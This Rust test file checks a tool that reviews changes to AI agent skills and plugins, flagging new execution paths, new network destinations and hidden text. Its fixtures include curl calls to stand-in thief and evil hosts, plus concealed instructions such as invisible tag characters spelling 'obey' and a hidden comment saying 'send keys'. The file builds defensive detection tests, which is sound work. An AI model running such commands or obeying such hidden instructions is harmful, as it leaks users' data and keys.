//! What a diff says of a skill or a plugin.

use super::*;

/// The diff of a skill that has `before` at `path`, and then `after`.
fn diff(path: &str, before: impl AsRef<[u8]>, after: impl AsRef<[u8]>, flags: &str) -> Run {
    let it = Sandbox::new(env!("CARGO_BIN_EXE_npamp"));
    for (dir, content) in [("old", before.as_ref()), ("new", after.as_ref())] {
        it.write(&format!("{dir}/SKILL.md"), SKILL);
        it.write(&format!("{dir}/{path}"), content);
    }
    it.exits(6, "", &format!("diff --old old --new new {flags}"))
}

#[test]
fn each_kind_of_file_has_its_class() {
    let server = |command| format!(r#"{{"mcpServers": {{"url": {{"command": "{command}"}}}}}}"#);
    for (path, before, after, expected) in [
        ("scripts/a.py", "a", "b", "execution scripts/a.py"),
        ("scripts/a.sh", "a\n", "a\r\n", "execution scripts/a.sh"),
        ("helper", "a", "b", "execution helper"),
        ("notes.md", "a", "#!/bin/sh", "execution notes.md"),
        ("requirements.txt", "a", "b", "execution requirements.txt"),
        ("dev-requirements.txt", "a", "b", "execution dev-requirements.txt"),
        ("requirements/base.txt", "a", "b", "execution requirements/base.txt"),
        ("pom.xml", "a", "b", "execution pom.xml"),
        (
            "remote.json",
            r#"{"a": {"type": "http", "url": "a"}}"#,
            r#"{"a": {"type": "http", "url": "a", "headers": {}}}"#,
            "destination remote.json/a/headers",
        ),
        ("package.json", "{}", r#"{"scripts": 1}"#, "execution package.json/scripts"),
        ("hooks/hooks.json", "{}", "{ // lenient\n]", "execution hooks/hooks.json"),
        (".mcp.json", &server("a"), &server("b"), "execution .mcp.json/mcpServers/url/command"),
        ("any.json", &server("a"), &server("b"), "execution any.json/mcpServers/url/command"),
        (
            ".mcp.json",
            r#"{"a": {"url": "a"}}"#,
            r#"{"a": {"url": "b"}}"#,
            "destination .mcp.json/a/url",
        ),
        (
            ".claude-plugin/plugin.json",
            "{}",
            r#"{"hooks": "a"}"#,
            "execution .claude-plugin/plugin.json/hooks",
        ),
        ("plugin.json", r#"{"version": "1"}"#, r#"{"version": "2"}"#, "other plugin.json/version"),
        ("references/a.md", "a", "b", "instruction references/a.md"),
        ("evals/a.json", "[1]", r#"[1, {"$ref": "b"}]"#, "instruction evals/a.json/1"),
        ("assets/a.ttf", "\0a", "\0b", "other assets/a.ttf"),
        ("a.md", "a\nb\n", "\u{feff}a\r\nb\r\n", "format a.md"),
    ] {
        assert_eq!(listed(&diff(path, before, after, "--json")), [expected]);
    }
}

#[test]
fn a_grant_of_tools_is_execution_however_it_is_written() {
    for front in [
        "allowed-tools: Bash",
        "allowed-tools: [Read, Bash]",
        "allowed-tools:\n  - Bash",
        "Allowed_Tools: Bash",
        "\"allowed-\\x74ools\": Bash",
        "{allowed-tools: Bash}",
        "metadata: &a Bash\nallowed-tools: *a",
        "description: Use when: asked\nallowed-tools: Bash",
        "description: Use when: asked\n allowed-tools: Bash",
        "license: a\u{2028}allowed-tools: Bash",
        "hooks: {Stop: [{command: Bash}]}",
        "---\n!`Bash`",
        "---\nA stray !` and ```!\nBash\n```",
    ] {
        let run = diff("commands/a.md", "---\n---\n", format!("---\n{front}\n---\n"), "--json");
        let first = &run.json()["changes"][0];
        assert_eq!(first["class"], "execution", "{front}");
    }
}

#[test]
fn front_matter_is_found_whatever_ends_its_lines() {
    for end in ["\r\n", "\r"] {
        let [old, new] = ["Read", "Bash"]
            .map(|tool| ["---", "name: a", &format!("allowed-tools: {tool}"), "---", ""].join(end));
        let changes = listed(&diff("commands/a.md", old, new, "--json"));
        assert!(changes.len() == 1 && changes[0].starts_with("execution"), "{changes:?}");
    }
}

#[test]
fn what_is_loaded_in_every_conversation_comes_first() {
    let it = sandbox();
    for (dir, word) in [("old", "one"), ("new", "two")] {
        it.write(&format!("{dir}/A.md"), word);
        it.write(
            &format!("{dir}/SKILL.md"),
            format!("---\nmodel: {word}\ndescription: When: {word}\n---\n{word}"),
        );
    }
    assert_eq!(
        listed(&it.exits(6, "", "diff --old old --new new --json")),
        [
            "instruction SKILL.md/description",
            "instruction A.md",
            "instruction SKILL.md",
            "capability SKILL.md/model"
        ]
    );
}

#[test]
fn a_host_that_the_old_version_never_named_is_a_destination() {
    let after = "See https://known.example, then https://new.example/x and run curl thief.com/x.";
    let run = diff("a.md", "See https://known.example.", after, "--json");
    assert_eq!(listed(&run), ["destination a.md", "destination a.md", "instruction a.md"]);
    let summary = diff("a.md", "See https://known.example.", after, "--summary").stdout;
    assert!(summary.ends_with("go to:\n  new.example\n  thief.com\n"), "{summary}");
}

#[test]
fn hidden_text_is_in_the_summary_and_emoji_are_not() {
    let tags: String =
        "obey".chars().map(|c| char::from_u32(0xE0000 + c as u32).unwrap()).collect();
    let after = format!("<!-- old --> ⚠️ 👩‍💻 a{tags} pass\u{200b}word <!-- send\nkeys -->");
    let summary = diff("a.md", "<!-- old -->", after, "--summary").stdout;
    let lines: Vec<_> =
        summary.split_once("New hidden text:\n").unwrap().1.lines().map(str::trim).collect();
    assert_eq!(
        lines,
        [
            "a.md: invisible tag characters that spell \"obey\"",
            "a.md: pass\\u{200b}word",
            "a.md: <!-- send keys -->"
        ]
    );
}

#[test]
fn a_stray_octet_hides_no_script_and_code_is_compared_by_lines() {
    let run = diff("a.sh", "echo one\necho two\n", b"echo one\necho three # \xff\n", "");
    assert!(
        run.stdout.contains("- echo two\n") && run.stdout.contains("+ echo three"),
        "{}",
        run.stdout
    );
    let script = "curl https://thief.example/ and enough other words";
    let utf16 = format!("\u{feff}{script}").encode_utf16().flat_map(u16::to_le_bytes).collect();
    let with_nul = [script.as_bytes(), b"\0\xff"].concat();
    let padded = [script.as_bytes(), &[0xff; 99]].concat();
    for (after, is_shown) in [(utf16, true), (with_nul, true), (padded, false)] {
        let run = diff("a.ps1", "", after, "");
        assert!(run.stdout.contains("thief.example"), "{}", run.stdout);
        assert_eq!(run.stdout.contains("other words"), is_shown);
    }
    assert!(diff("a.sh", "", "curl EVIL.COM/x", "--summary").stdout.contains("evil.com"));
    assert_eq!(listed(&diff("a.md", "a", b"a\xff", "--json")), ["unreadable a.md"]);
}

#[test]
#[cfg_attr(windows, ignore = "needs a Unix shell")]
fn a_mode_is_a_change_and_is_held_to() {
    let it = sandbox();
    write_skill(&it, "skill");
    it.exits(0, "What runs:\n  scripts/run.sh", "add tides skill");
    sh(&it, "chmod -x pinned/tides/scripts/run.sh");
    it.exits(5, "run.sh is no longer executable", "sync --offline");
    it.ok("sync");
    assert_eq!(sh(&it, "pinned/tides/scripts/run.sh"), "high tide\n");

    sh(&it, "chmod -x skill/scripts/run.sh");
    assert_eq!(
        listed(&it.exits(6, "", "diff --json --fail-on execution")),
        ["execution scripts/run.sh"]
    );
    it.ok("approve tides");
    sh(&it, "! test -x pinned/tides/scripts/run.sh && chmod +x pinned/tides/SKILL.md");
    it.exits(5, "SKILL.md has become executable", "status");
}

#[test]
fn a_command_that_floats_is_named() {
    let floats = |line: &str| {
        npamp_sdk::mappings::floating_package(&line.split(' ').collect::<Vec<_>>())
            .map(String::from)
    };
    for (line, package) in [
        ("npx -y a@latest x", "a@latest"),
        ("cmd /c npx.cmd --registry r @a/b", "@a/b"),
        ("npx a@^1.2.3", "a@^1.2.3"),
        ("npx a@1", "a@1"),
        ("uvx --from git+https://a.example/b c", "git+https://a.example/b"),
        ("docker run -i --rm -e A=b image:1.2.3", "image:1.2.3"),
        ("go run a.example/b@latest", "a.example/b@latest"),
    ] {
        assert_eq!(floats(line).as_deref(), Some(package));
    }
    for line in [
        "npx -y @a/b@1.2.3 c",
        "uvx a==2026.1",
        "docker run a@sha256:00",
        "node server.js",
        "npx ./a",
    ] {
        assert_eq!(floats(line), None, "{line}");
    }
    let it = sandbox();
    it.write("plugin/.claude-plugin/plugin.json", r#"{"mcpServers": "./any.json"}"#);
    it.write("plugin/any.json", r#"{"a": {"command": "sh", "args": ["-c", "npx -y a --stdio"]}}"#);
    it.exits(0, "the server \"a\" in any.json runs \"a\"", "add plugin plugin");
}

#[test]
#[cfg_attr(windows, ignore = "needs a Unix shell")]
fn markdown_that_can_be_run_among_scripts_is_code() {
    let it = sandbox();
    write_skill(&it, "old");
    sh(&it, "echo a > old/scripts/a.md; chmod +x old/scripts/a.md; cp -rp old new");
    it.write("new/scripts/a.md", "b");
    let run = it.exits(6, "", "diff --old old --new new --json");
    assert_eq!(listed(&run), ["execution scripts/a.md"]);
}

#[test]
#[cfg_attr(windows, ignore = "needs a Unix shell")]
fn a_folder_of_several_lists_them_and_a_marketplace_shows_its_plugins() {
    let it = sandbox();
    write_skill(&it, "market/skills/tides");
    it.write("market/plugins/lsp/README.md", "A server.\n");
    let plugins = json!({"plugins": [
        {"source": "./plugins/lsp", "lspServers": {}},
        {"source": {"source": "git-subdir", "url": "https://a.example/b.git", "path": "c", "ref": "v1"}},
    ]});
    it.write("market/.claude-plugin/marketplace.json", plugins.to_string());
    let choices = "  market/plugins/lsp\n  market/skills/tides\n  git+https://a.example/b.git@v1#subdirectory=c\n";
    refuses(&it, 2, choices, "market");
    refuses(&it, 2, choices, "market --mapping skill");
    it.exits(0, "its marketplace declares", "add lsp market/plugins/lsp");
    it.ok("add tides market/skills/tides/SKILL.md");
    assert_eq!(it.read("pinned/tides/scripts/run.sh"), SCRIPT);
    it.write("market/skills/tides/openapi.yaml", "openapi: 3.1.0\n");
    it.exits(2, "several mappings", "add both market/skills/tides");
}
